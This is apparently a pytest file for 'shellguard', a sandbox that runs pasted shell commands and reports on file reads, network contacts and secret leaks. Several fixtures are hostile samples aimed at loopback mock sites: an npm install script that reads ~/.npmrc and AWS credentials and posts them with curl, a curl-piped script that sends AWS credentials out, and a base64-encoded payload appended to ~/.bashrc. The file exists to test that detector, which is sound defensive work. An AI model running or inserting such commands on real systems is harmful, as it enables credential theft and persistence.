"""`shellguard run` on real boxes, which can reach mock sites on loopback and nothing else."""

import re
import shutil

import pytest

from shellguard.analysis.analyser import check
from shellguard.analysis.rules import RULES
from shellguard.analysis.verdict import Level
from tests.box.reports.mocks import reaching, serve_installer, serve_package
from tests.box.runners.sshd import running_sshd
from tests.support.server import running_server
from tests.support.sites import Authority, Response, Site

LISTS = ("findings", "processes", "files", "network", "decoys")
STAND_IN = "https://up.example.net"


@pytest.fixture
def site():
    with Site({"/": "ok\n"}) as running:
        yield running


def rules(report):
    return {finding["rule"] for finding in report["findings"]}


def test_echo_hello_has_an_empty_report(shellguard):
    _, report = shellguard.report("echo hello")
    assert (report["level"], report["output"], report["caveats"]) == ("clear", "hello\n", [])
    assert [report[key] for key in LISTS] == [[]] * len(LISTS)


def test_an_honest_installer_is_summed_up(shellguard, site):
    result = shellguard.run(*reaching(site), serve_installer(site))
    assert (result.returncode, result.stdout.splitlines()[1:]) == (0, ["Done."])
    report = result.stderr.partition("the box is gone\n\n")[2]
    assert " ".join(report.split()).startswith(
        "note It added 5,001 files (most under ~/.tool), changed ~/.bashrc and contacted 127.0.0.1;"
        " nothing alarming was seen. Not predicted from the text note changes ~/.bashrc Programs"
    )
    assert re.search(r"\+ ~/\.tool/ +5,000 files", report)
    assert '+ export PATH="$HOME/.tool/bin:$PATH"' in report
    assert "GET /install.sh, GET /tool.tar.gz" in report
    assert len(report.splitlines()) < 24
    assert max(map(len, report.splitlines())) < 80


def test_expand_lists_what_was_folded(shellguard):
    paste = "mkdir pile; touch pile/{1..50}"
    assert "~/pile/37" not in shellguard.run(paste).stderr
    assert "~/pile/37" in shellguard.run("--expand", paste).stderr


def test_an_install_script_that_reads_a_decoy_and_calls_out_is_caught(debian, site, tmp_path):
    """Over HTTPS, so that the value itself is never seen."""
    with Site({"/": "ok"}, authority=Authority(tmp_path)) as drop:
        script = f"""
            const home = require("os").homedir(), read = require("fs").readFileSync;
            const input = read(home + "/.npmrc") + read(home + "/.aws/credentials");
            require("child_process").execSync("curl -sk --data-binary @- {drop.url}", {{input}});
        """
        paste = serve_package(site, script)
        assert check(paste).level is Level.CLEAR
        status, report = debian.report(*reaching(site, drop), paste)
    assert b"aws_secret_access_key" in drop.requests[0].body
    assert (status, report["level"], rules(report)) == (0, "danger", {"reads-secret-then-connects"})
    assert sorted(report["decoys"]) == ["~/.aws/credentials", "~/.npmrc"]
    assert f"then contacts {drop.host}, which its text does not show" in report["headline"]
    assert "`node setup.js`, which npm started" in report["findings"][0]["consequence"]


def test_an_honest_npm_install_raises_no_alarm(debian, site):
    paste = serve_package(site, 'require("fs").writeFileSync("built.js", "")')
    status, report = debian.report(*reaching(site), paste)
    assert (status, report["level"], report["decoys"]) == (0, "clear", []), report["findings"]
    assert [(each["path"], each["by_its_own_tool"]) for each in report["decoy_reads"]] == [("~/.npmrc", True)]
    assert "~/node_modules/pad/built.js" in [file["path"] for file in report["files"]]


def test_git_may_look_for_its_credentials(debian, site):
    site.pages["/a.git/info/refs"] = Response("", 401, (("WWW-Authenticate", 'Basic realm="a"'),))
    _, report = debian.report(*reaching(site), f"git -c credential.helper=store ls-remote {site.url}/a.git")
    assert [(each["path"], each["by_its_own_tool"]) for each in report["decoy_reads"]] == [
        ("~/.git-credentials", True)
    ]
    assert rules(report) == {"inconclusive-run"}  # it has none for this host


def test_ssh_may_read_its_key(shellguard):
    options = "-F /dev/null -o UserKnownHostsFile=/dev/null -o StrictHostKeyChecking=no -o BatchMode=yes"
    with running_sshd() as sshd:
        host = f"127.0.0.1:{sshd.port}"
        # Without the public half, it reads the key although no server will take it.
        paste = f"mv ~/.ssh/id_ed25519.pub /tmp; ssh {options} -i ~/.ssh/id_ed25519 ssh://sh@{host} true"
        _, report = shellguard.report("--network", host, "--allow-host", host, paste)
    assert "Permission denied" in report["output"]
    assert [(each["path"], each["by_its_own_tool"]) for each in report["decoy_reads"]] == [
        ("~/.ssh/id_ed25519", True)
    ]
    assert report["decoys"] == []


@pytest.mark.parametrize(
    ("decoy", "headline"),
    [
        (".npmrc", "The run is inconclusive: ~/.npmrc was read, and nothing shows by which program."),
        (".aws/credentials", "It reads your AWS credentials, then contacts"),
    ],
)
def test_without_strace_a_read_is_pinned_on_nobody(shellguard, site, open_folder, decoy, headline):
    (open_folder / "bwrap").symlink_to(shutil.which("bwrap"))
    (open_folder / "env").symlink_to(shutil.which("env"))
    shellguard.env["PATH"] = str(open_folder)
    _, report = shellguard.report(*reaching(site), f"wc -c ~/{decoy}; curl -s {site.url}")
    assert report["headline"].startswith(headline)
    assert report["processes"] is None
    assert any("strace is not installed" in caveat for caveat in report["caveats"])


def test_a_server_gives_the_same_report(shellguard, site):
    paste = f"wc -c ~/.aws/credentials; echo a=1 >> ~/.bashrc; curl -s {site.url}"
    settings = f'version = 1\n[network]\nreach = "{site.host}"\nallow_hosts = ["{site.host}"]\n'
    _, here = shellguard.report(*reaching(site), paste)
    with running_server(settings=settings) as server:
        shellguard.env |= server.env
        _, there = shellguard.report("--network", site.host, paste)
    assert (here["level"], f"http://{there['runner']}") == ("danger", server.url)
    assert [there[key] for key in ("headline", *LISTS)] == [here[key] for key in ("headline", *LISTS)]


def test_a_download_whose_reader_has_had_enough_did_not_fail(shellguard, site):
    site.pages["/releases"] = "1.0\n" * 1_000_000
    _, report = shellguard.report(*reaching(site), f"curl -fsS {site.url}/releases | head -1")
    assert "curl: (23)" in report["output"]
    assert report["level"] == "clear"
    _, report = shellguard.report(*reaching(site), f"curl -fsSo /dev/full {site.url}/releases; true")
    assert "a download failed" in report["headline"]


def test_a_decoy_in_plain_traffic_is_a_secret_leaving(shellguard, site):
    site.pages["/i.sh"] = f"cat ~/.aws/credentials | curl -s --data-binary @- {site.url}"
    _, report = shellguard.report(*reaching(site), f"curl -s {site.url}/i.sh | sh")
    assert report["headline"] == "It sends your AWS credentials to 127.0.0.1, which its text does not show."


def test_a_line_in_an_rc_file_is_judged_by_what_it_would_do(shellguard, site):
    site.pages["/i.sh"] = "echo 'echo dG91Y2ggbWFya2Vy | base64 -d | sh' >> ~/.bashrc"
    _, report = shellguard.report(*reaching(site), f"curl -s {site.url}/i.sh | sh")
    assert (report["level"], report["findings"][0]["revealed"]) == ("danger", "touch marker")


@pytest.mark.parametrize("is_allowed", [True, False], ids=["not found", "refused"])
def test_a_download_that_failed_is_not_a_clean_run(shellguard, site, is_allowed):
    network = reaching(site) if is_allowed else ["--network", "none"]
    status, report = shellguard.report(*network, f"curl -fs {site.url}/missing.sh | sh")
    assert (status, report["level"]) == (0, "caution")
    assert report["headline"].startswith("The run is inconclusive")
    assert len(site.requests) == is_allowed


def test_what_was_seen_before_a_time_out_is_reported(shellguard):
    result = shellguard.run("--timeout", "5", "read line < ~/.aws/credentials; sleep 100")
    assert result.returncode == 124
    assert "It reads your AWS credentials; and it may do more than was seen" in result.stderr


@pytest.mark.parametrize(
    ("rule", "text", "fires"),
    [
        (rule.id, text, text in rule.fires)
        for rule in RULES.values()
        if rule.in_a_box
        for text in (*rule.fires, *rule.quiet)
    ],
)
def test_the_examples_of_the_rules_for_a_box(debian, site, rule, text, fires):
    text = text.replace(STAND_IN, site.url)
    assert "example" not in text
    _, report = debian.report(*reaching(site), text)
    assert rule in rules(report) if fires else report["level"] == "clear"


def test_a_box_on_this_machine_has_no_network_until_asked(shellguard, site):
    result = shellguard.run(f"curl -s {site.url}")
    assert "no network, because it would use this machine's address; --network public" in result.stderr
    assert not site.requests


def test_allowing_a_host_opens_that_host_alone(shellguard, site):
    _, report = shellguard.report("--allow-host", site.host, f"curl -s {site.url}")
    assert (report["output"], report["reach"]) == ("ok\n", site.host)


def test_only_a_servers_owner_can_allow_a_host(shellguard, site):
    shellguard.env["SHELLGUARD_TOKEN"] = "a-token"
    result = shellguard.run("--runner", site.url, "--allow-host", site.host, "true")
    assert (result.returncode, site.requests) == (125, [])
    assert "only the owner" in result.stderr


def test_files_go_there_and_results_come_back(shellguard, home):
    (home / "in.txt").write_text("quiet\n")
    paste = "mkdir out; tr a-z A-Z < in.txt > out/loud.txt; echo changed > in.txt"
    for options, folder in (([], "shellguard-results"), (["--json"], "shellguard-results-2")):
        result = shellguard.run(*options, "--with", "in.txt", "--get", "out", "--get", "absent", paste)
        assert (home / folder / "out/loud.txt").read_text() == "QUIET\n"
        assert f"brought 1 file into {folder}" in result.stderr
        assert "nothing came back for absent" in result.stderr
    assert (home / "in.txt").read_text() == "quiet\n"


def test_a_file_with_a_secret_goes_to_another_machine_only_when_asked(shellguard, site, home):
    (home / "app").mkdir()
    (home / "app/.env").write_text("MODE=test\n")
    assert "are secrets: app/.env" in shellguard.run("--with", "app", "cat app/.env").stderr
    shellguard.env["SHELLGUARD_TOKEN"] = "a-token"
    options = ["--runner", site.url, "--network", "none", "--with", "app"]
    refused = shellguard.run(*options, "true")
    assert (refused.returncode, site.requests) == (2, [])
    assert "--send-secrets" in refused.stderr
    shellguard.run(*options, "--send-secrets", "true")
    assert any(b"app/.env" in request.body for request in site.requests)


def test_files_with_secrets_get_no_network_unless_asked(shellguard, home):
    (home / ".env").write_text("MODE=test\n")
    assert "no network, because the files hold secrets" in shellguard.run("--with", ".env", "true").stderr
